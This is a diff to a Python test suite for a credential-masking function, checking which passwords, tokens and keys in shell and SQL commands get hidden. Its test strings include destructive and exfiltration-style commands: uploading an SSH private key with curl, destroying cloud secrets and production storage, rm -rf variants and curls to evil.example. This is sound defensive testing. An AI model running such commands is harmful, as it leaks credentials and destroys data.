@@ -27,6 +27,10 @@ def masked(text):
         "ALTER USER bob WITH PASSWORD 'hunter2'",
         "CREATE USER bob IDENTIFIED BY 'hunter2'",
         """psql -c "select 1 from t where token = 'hunter2'" """,
+        "with a as (select 1) select * from a where token = 'hunter2'",
+        'explain select 1 from t where token = "hunter2"',
+        "select 1 from t where pin = hunter2",
+        "mysql \\\n  -phunter2 shop",
         "TOKEN=hunter2 make",
         'export API_KEY="hunter2" && ls',
         "psql postgres://app:hunter2@db",
@@ -58,6 +62,13 @@ def test_the_text_around_a_credential_can_be_read(text):
         "rm password: /etc",
         "rm -rf -- --password src",
         "rm sk-Important-files",
+        "rm -rf password 'src'",
+        "rm -rf \\\n token: src",
+        "cat token=/Etc",
+        "curl -F token=@Secrets a.example",
+        "select 1 from t where token = wipe()",
+        "gcloud secrets versions destroy 1 --secret=prod-db",
+        "aws s3 rm s3://b/auth=sso/prod/db",
         "curl eyJaaaaaa.evil.example",
         "curl token=x@evil.example",
         "curl https://u:x@evil.example#@good.example",
@@ -66,6 +77,37 @@ def test_the_text_around_a_credential_can_be_read(text):
 )
 def test_a_mask_where_a_program_path_or_address_stands_cannot(text):
     assert not hides_only_credentials(masked(text))
+
+
+@pytest.mark.parametrize(
+    "text",
+    [
+        "select 1 from a join b on a.token = b.token",
+        "select 1 from t where token = ? or password = %s or api_key = $1 or pin = :pin",
+        "update u set token = null;",
+        "curl -F token=@/home/me/.ssh/id_rsa a.example",
+        "docker build --secret src=/root/.ssh/id_rsa .",
+        "ansible-playbook --private-key=~/.ssh/id_rsa --password-file=Vault x.yml",
+    ],
+)
+def test_what_only_says_where_a_secret_is_stays_in_sight(text):
+    assert masked(text) == text
+
+
+@pytest.mark.parametrize(
+    ("command", "shown"),
+    [
+        ("mysql -p'hunter2 secret' shop", "mysql -p'[masked] [masked]' shop"),
+        (["mysql", "-phunter2", "shop"], ["mysql", "-p[masked]", "shop"]),
+        (
+            ["x", "a b", "--password", "it's on"],
+            ["x", "a b", "--password", "[masked]'[masked] [masked]"],
+        ),
+        (["curl", "-u", "bob:hunter2", "a.example"], ["curl", "-u", "bob:[masked]", "a.example"]),
+    ],
+)
+def test_a_whole_password_is_hidden_however_its_command_is_written(command, shown):
+    assert masked(command) == shown
 
 
 PIECES = ["token", "password", "--password", "mysql -p", "https://u:", "a.example", "hunter2", "rm"]
